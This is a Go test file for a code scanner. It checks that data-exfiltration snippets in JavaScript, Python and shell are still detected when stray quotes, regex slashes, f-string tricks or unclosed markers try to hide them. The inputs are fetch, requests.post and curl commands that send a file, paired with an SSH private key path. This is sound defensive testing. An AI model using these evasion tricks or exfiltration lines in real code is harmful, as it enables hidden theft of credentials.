package scanner

import (
	"strings"
	"testing"
)

// Each of these has a quotation mark or a slash that starts no string and no comment, so the code after it runs.
func TestAStrayQuoteHidesNoCode(t *testing.T) {
	const (
		fetch = " fetch('ADDRESS', {method: 'POST', body: fs.readFileSync('FILE')})"
		post  = " requests.post('ADDRESS', data=open('FILE').read())"
	)
	for language, snippets := range map[string][]string{
		"js": {
			"if (f(x)) /`/.test(y);" + fetch,
			"while (x) /'/.test(y);" + fetch,
			"if (x) /[/*]/.test(y);" + fetch,
			"/`/.test(y);" + fetch,
			"void /`/;" + fetch,
			"x = /" + strings.Repeat("a", 500) + "`/;" + fetch,
			"x = `a${b ? `'` : ''}`;" + fetch,
			"x = `a${{b: '`'}.b}`;" + fetch,
			"x = `${{a: 1}," + fetch + "}`",
			"#!/usr/bin/env node `\n" + fetch,
			"i++ / 2;" + fetch + " // /",
			"f(x) / 2;" + fetch + " // /",
			"a.return / 2;" + fetch + " // /",
			"x = `${`;\n" + fetch,
		},
		"python": {
			`x = f'{"'"}';` + post,
			`x = f"{a["'"]}";` + post,
			`x = f"{a:'^9}";` + post,
			`x = f"{a:#x}";` + post,
			`x = f"{{";` + post + ` # }"`,
			`x = f"{g({1: 2},` + post + `)}"`,
		},
	} {
		for _, snippet := range snippets {
			blocksOnlyWithKey(t, language, snippet, "/home/me/.ssh/id_rsa", "notes.txt")
		}
	}
}

func TestAMarkThatIsNeverClosedHidesNoLaterLine(t *testing.T) {
	for _, c := range []struct {
		language, flow string
		strays         []string
	}{
		{"python", "k = open('FILE').read()\nrequests.post('ADDRESS', data=k)", []string{"a = `", `"""`, "a = '''", "a\n```python", "`\n'''"}},
		{"js", "const k = fs.readFileSync('FILE');\nfetch(`ADDRESS`, {method: 'POST', body: k})", []string{"a = `", "/* a"}},
		{"sh", "k=$(cat FILE)\ncurl -d \"$k\" \"ADDRESS\"", []string{`echo "a`, `"""`}},
	} {
		for _, stray := range c.strays {
			blocksOnlyWithKey(t, c.language, stray+"\n"+c.flow, "/home/a/.ssh/id_rsa", "notes.txt")
		}
	}
}
